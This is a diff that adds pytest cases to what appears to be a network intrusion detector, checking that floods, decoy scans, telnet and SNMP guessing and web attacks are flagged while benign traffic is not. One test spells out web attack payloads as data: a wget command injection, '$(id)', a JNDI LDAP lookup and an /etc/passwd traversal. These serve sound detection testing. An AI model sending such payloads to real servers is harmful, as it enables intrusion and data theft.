@@ -202,3 +202,80 @@ def test_times_that_jump_to_and_fro_do_not_hide_a_slow_scan():
     for record in in_order(port_scan(0, ATTACKER, VICTIM, 40, 0.5)):
         records += [record, (record[0] - 86400 * 30, icmp(OTHER, GATEWAY, 8))]
     assert [alert.source.ip for alert in alerts_of(records)][:1] == [ATTACKER]
+
+
+@pytest.mark.parametrize("reply", [None, "SA"])
+def test_a_hundred_connections_a_second_left_hanging_are_a_flood(reply):
+    records = syn_flood(0, ATTACKER, VICTIM, 400, 100)
+    if reply:
+        records += [(n / 100 + 0.001, tcp(VICTIM, 80, ATTACKER, 1024 + n, reply)) for n in range(400)]
+    assert incidents_of(records) == [("dos", ATTACKER)]
+
+
+def test_as_many_that_are_turned_away_are_a_device_retrying():
+    refusals = [(n / 100 + 0.001, tcp(VICTIM, 80, ATTACKER, 1024 + n, "RA")) for n in range(400)]
+    assert incidents_of(syn_flood(0, ATTACKER, VICTIM, 400, 100), refusals) == []
+
+
+def test_a_flood_in_its_victims_name_does_not_blame_the_victim():
+    macs = mac_of(ATTACKER), mac_of(VICTIM)
+    first = alerts_of([(n / 1000, tcp(VICTIM, 1024 + n, VICTIM, 80, "S", macs=macs)) for n in range(3000)])[0]
+    assert (first.source.ip, first.source.mac, first.target.ip) == (None, mac_of(ATTACKER), VICTIM)
+
+
+def test_decoys_are_not_blamed_for_a_scan():
+    macs = mac_of(ATTACKER), mac_of(VICTIM)
+    sources = OTHER, "192.168.1.52", ATTACKER
+    probes = [(1 + n / 200, tcp(one, 40000, VICTIM, n + 1, "S", macs=macs)) for n in range(400) for one in sources]
+    assert incidents_of([(0, arp(1, ATTACKER, VICTIM))], probes) == [("recon", ATTACKER)]
+
+
+@pytest.mark.parametrize(("retries", "expected"), [((0, 1, 3), []), ((0,), [("recon", OTHER)])])
+def test_a_laptop_waiting_for_a_dead_uplink_is_no_sweep(retries, expected):
+    tries = [(n + wait, tcp(OTHER, 40000 + n, f"203.0.{n}.9", 443, "S")) for n in range(100) for wait in retries]
+    assert incidents_of(tries) == expected
+
+
+def test_one_password_tried_on_each_of_many_hosts():
+    turns = b"", b"login: ", b"root\r\n", b"Login incorrect\r\n"
+    tries = [session(n, ATTACKER, 40000 + n, f"203.0.{n}.9", 23, *turns) for n in range(20)]
+    assert incidents_of(*tries) == [("mirai", ATTACKER)]
+
+
+@pytest.mark.parametrize(("community", "expected"), [(b"guess%02d", [("bruteforce", ATTACKER)]), (b"public@%d", [])])
+def test_guessing_snmp_communities(community, expected):
+    def request(name):
+        return b"\x30\x26\x02\x01\x01\x04" + bytes([len(name)]) + name + b"\xa0\x19\x02\x04" + bytes(23)
+
+    assert (
+        incidents_of([(n / 3, udp(ATTACKER, 40000, VICTIM, 161, request(community % n))) for n in range(30)])
+        == expected
+    )
+
+
+def test_a_few_exploits_on_one_connection_are_enough():
+    paths = b"/x?a=;wget+h", b"/y?b=$(id)", b"/z?c=${jndi:ldap://h}", b"/../../etc/passwd"
+    turns = (turn for path in paths for turn in (b"GET %s HTTP/1.1\r\n\r\n" % path, b"HTTP/1.1 404 X\r\n\r\n"))
+    assert incidents_of(session(0, FAR, 40000, VICTIM, 80, *turns)) == [("web", FAR)]
+
+
+@pytest.mark.parametrize("query", [b"q=SELECT+v+FROM+t+WHERE+r='a'+OR+r='b';SELECT+1+FROM+u", b"consent=${GDPR}"])
+def test_statements_for_a_database_and_unfilled_templates_are_no_injections(query):
+    assert incidents_of(*(http_get(n, OTHER, 40000 + n, VICTIM, b"/query?" + query) for n in range(30))) == []
+
+
+@pytest.mark.parametrize(("location", "expected"), [(b"/login.htm", [("web", ATTACKER)]), (b"http://mirror/", [])])
+def test_a_walk_that_is_sent_to_the_login_page_each_time(location, expected):
+    reply = b"HTTP/1.1 302 Found\r\nLocation: %s\r\n\r\n" % location
+    walk = (session(n / 9, ATTACKER, 40000 + n, VICTIM, 80, b"GET /%d HTTP/1.1\r\n\r\n" % n, reply) for n in range(60))
+    assert incidents_of(*walk) == expected
+
+
+def test_a_gallery_with_many_missing_pictures_is_no_walk():
+    gets = (http_get(n / 30, OTHER, 40000 + n, VICTIM, b"/%d.jpg" % n, 404 if n % 5 < 2 else 200) for n in range(150))
+    assert incidents_of(*gets) == []
+
+
+def test_a_slow_sweeps_summary_counts_all_its_hosts():
+    first = alerts_of([(4 * n, arp(1, ATTACKER, f"192.168.1.{100 + n}")) for n in range(40)])[0]
+    assert first.summary == f"{ATTACKER} probed {first.evidence[0].value} hosts by ARP"
